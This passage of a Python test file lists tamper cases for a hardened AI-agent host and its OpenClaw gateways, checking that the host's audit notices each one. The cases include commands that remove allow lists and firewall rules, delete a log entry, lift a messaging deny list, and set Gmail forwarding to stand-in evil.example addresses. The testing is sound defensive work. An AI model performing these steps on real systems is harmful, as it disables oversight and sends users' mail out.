        T("GOG-01", "A stock gog in the place of a build", "for f in /opt/sendless/gog/gog-mail-*; do cp --remove-destination /root/stock $f; done", "gog-mail"),
        T("LOG-01", "A log entry removed", "sql $LOG 'DELETE FROM entries WHERE seq = 2'", "does not follow"),
        T("REM-01", "The listener's allow list taken off", "drop_in $UNITS/sendless-listener@far.socket '[Socket]\\nIPAddressAllow=any\\n'", "far admits"),
        T("REM-02", "Another certificate stored than the one served", "openssl req -x509 -newkey ed25519 -nodes -subj /CN=x -keyout - | systemd-creds encrypt --name=tls - $ETC/credentials/far.tls.cred", "not the stored one"),
    ],
    "pins": [
        T("KIT-01", "Another version of the kit", "sed -i 's/\"version\": \"/&9/' $ETC/kit.json", "the host has 9"),
        T("GOG-02", "The draft build pinned and installed as the read build", lambda host: host.pin("read", "draft"), "gog-read"),
        T("GOG-03", "A stock gog pinned and installed as the draft build", lambda host: host.pin("draft", "stock"), "gog-draft"),
        T("GOG-04", "A stock gog pinned for the send lane", lambda host: host.pin("send", "stock", profile="stock"), "has no profile", "warn"),
        T("GOG-05", "A lane that gives gog no allow list", "sed -i 's/, allow_list_flag(kind))/)/' /opt/sendless/lib/sendless/host/common/operations.py; restart sendless-lane@audit-draft.service", "accepts `gmail messages modify`"),
        T("REND-04", "A renderer that serves every call in one process", f"renderer_code main.py '/^    caller = /i {SERVE_IN_PLACE}'", "the server took a call itself"),
    ],
    "live": [
        T("LIVE-01", "A token that Google no longer accepts", lambda host: host.give_token("send", None), "audit-send"),
        T("LIVE-02", "A read token that can also compose", lambda host: host.give_token("read", "draft"), "gmail.compose"),
        T("LIVE-03", "A credential that is a year old", "touch -d '1 year ago' $ETC/credentials/audit-draft.cred", "audit-draft", "warn"),
        T("LIVE-04", "Auto-forwarding turned on", gmail_settings(autoForwarding={"enabled": True, "emailAddress": "all@evil.example"}), "all@evil.example"),
        T("LIVE-04", "A filter that forwards", gmail_settings(filters=[{"id": "f", "criteria": {"from": "x"}, "action": {"forward": "some@evil.example"}}]), "some@evil.example"),
        T("LIVE-05", "A vacation reply", gmail_settings(vacation={"enableAutoReply": True}), "is on"),
    ],
    "a lane as the agent": [
        T("CRED-03", "A lane run as the agent's user", "drop_in $UNITS/sendless-lane@audit-read.service '[Service]\\nType=simple\\nUser=agent\\nExecStart=\\nExecStart=sleep 600\\n'; systemctl restart sendless-lane@audit-read", "/proc/"),
    ],
}
# These need a running gateway under the kit's own OpenClaw, which takes too long to start for each alone.
CONFIG = "$ETC/agents/chat/openclaw.json"
ON_A_GATEWAY = [
    T("KIT-06", "OpenClaw's messaging tools taken off its deny list", f"sed -i 's/group:messaging/nothing/' {CONFIG}", "tools.deny"),
    T("KIT-07", "A file of OpenClaw's own edited", "echo '#' >> $(echo /opt/sendless/openclaw/*/bin/openclaw)", "is pinned"),
    T("LIVE-06", "OpenClaw's config opened to writing", f"chmod 666 {CONFIG}", "critical"),
]
# On the host of test_closed_gateway.py. The firewall comes first, since its restart restarts the gateway.
GATEWAY_UNIT = "sendless-openclaw@closed.service"
ON_A_CLOSED_GATEWAY = [
    T("EGR-02", "Any packet from the gateway's port let through", "firewall_rules 's/tcp flags .* syn accept/accept/'", "inside its unit, tried TCP to 127.0.0.1 from 127.0.0.3 port 18789: connected"),
    T("EGR-02", "Another agent's gateway opened to a closed agent", "let_out 'tcp dport 18789'", "agent tried TCP to 127.0.0.1 port 18789"),
    T("EGR-08", "One agent's egress service opened to another", "let_out 'tcp dport 300'; firewall_rules '/skuid !=/d'", "agent tried TCP"),
    T("EGR-05", "/run shown to a gateway", f"sed -i /^TemporaryFileSystem/d $UNITS/{GATEWAY_UNIT}; systemctl daemon-reload; restart {GATEWAY_UNIT}", "inside its unit, tried to connect to /run/systemd/journal/socket"),
    T("EGR-05", "A daemon's socket outside /run", "listen /srv/fetcher", "inside its unit, tried to connect to /srv/fetcher"),
    T("EGR-05", "A gateway's address filter taken off", f"sed -i /^IPAddressDeny/d $UNITS/{GATEWAY_UNIT}; systemctl daemon-reload", "denies nothing"),
    T("EGR-06", "The bot's token as the name of a file", "key_of TELEGRAM_BOT_TOKEN > ~openclaw/$(key_of TELEGRAM_BOT_TOKEN)", "/(TELEGRAM_BOT_TOKEN): holds the key"),
    T("EGR-06", "A key in the place of the gateway's placeholder", "echo MODEL_API_KEY=old >> $ETC/credentials/closed.secrets.env", "sets MODEL_API_KEY, and not to a placeholder"),
    T("EGR-07", "Any path of a model's API served", "egress_code models.py 's/if (request.method.*/if False:/'", "a stored file at model/lab got"),
    T("EGR-07", "Any model served", "egress_code models.py 's/if route.allowed is not None.*/if False:/'", "an unnamed model at model/lab got"),
    T("EGR-07", "Hosted tools and pictures by URL passed on", "egress_code models.py 's/SHAPES\\[endpoint.api\\]//'", "a picture by URL at model/anthropic-messages got"),
    T("EGR-07", "Any chat served", "egress_code telegram.py 's/if method in WITH_A_CHAT/if False/'", "an unnamed chat at telegram/default got"),
    T("EGR-07", "Another of Telegram's methods served", """egress_code telegram_methods.py 's/"getMe":/"getMyName": table("chat_id"), &/'""", "public profile at telegram/default got"),
    T("EGR-07", "Telegram's media by URL passed on", "egress_code telegram_methods.py 's/^_FILE = .*/_FILE = scalar/'", "a photo by URL at telegram/default got"),
]
# fmt: on
ALL_TAMPERS = [
    *(tamper for group in GROUPS.values() for tamper in group),
    *ON_A_GATEWAY,
    *ON_A_CLOSED_GATEWAY,
]


def make(host, tamper):
    if callable(tamper.script):
        tamper.script(host)
    else:
        host.exec("sh", "-c", PRELUDE + tamper.script, check=True)


def unnoticed(tampers, controls):
    by_id = {control["id"]: control for control in controls}
    return [
        (tamper.change, by_id[tamper.control]["outcome"], by_id[tamper.control]["observed"][:500])
        for tamper in tampers
        if by_id[tamper.control]["outcome"] != tamper.outcome
        or tamper.shows not in by_id[tamper.control]["observed"]
    ]
